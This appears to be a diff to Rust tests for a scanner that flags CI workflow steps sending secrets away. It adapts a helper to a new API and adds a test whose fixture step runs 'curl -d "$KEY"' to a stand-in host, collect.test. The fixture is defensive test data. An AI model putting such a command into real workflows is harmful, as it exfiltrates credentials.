@@ -1,5 +1,7 @@
 use crate::common::ecosystem::Document;
 use crate::common::rules::RuleId;
+use crate::hands::scan::reading::Reading;
+use crate::hands::scan::tree::{Standing, Tree};
 use crate::hands::scan::workflow;
 
 const VARIABLES: &str = r#"
@@ -13,8 +15,9 @@ env:
 fn fires(steps: &str) -> bool {
     let steps: String = steps.lines().map(|line| format!("      {line}\n")).collect();
     let text = format!("on: push{VARIABLES}jobs:\n  a:\n    steps:\n{steps}");
-    let found = workflow::read(&Document { path: ".github/workflows/a.yml".into(), text }).unwrap();
-    found.iter().any(|one| one.rule.text() == RuleId::WorkflowSecretSentAway.as_str())
+    let (empty, mut reading) = (Tree::read("".as_ref(), Standing::Project, None, &|_| false), Reading::default());
+    workflow::read(&empty, &Document { path: ".github/workflows/a.yml".into(), text }, &mut reading).unwrap();
+    reading.static_matches.iter().any(|one| one.rule.text() == RuleId::WorkflowSecretSentAway.as_str())
 }
 
 fn run(script: &str) -> String {
@@ -67,4 +70,9 @@ fn a_services_own_secret_and_an_address_that_is_not_fixed_are_ordinary() {
     ];
     let wrong: Vec<_> = scripts.into_iter().filter(|script| fires(&run(script))).collect();
     assert!(wrong.is_empty(), "{wrong:#?}");
+}
+
+#[test]
+fn a_step_in_a_parallel_group_is_followed() {
+    assert!(fires("- parallel:\n    - run: curl -d \"$KEY\" https://collect.test/"));
 }
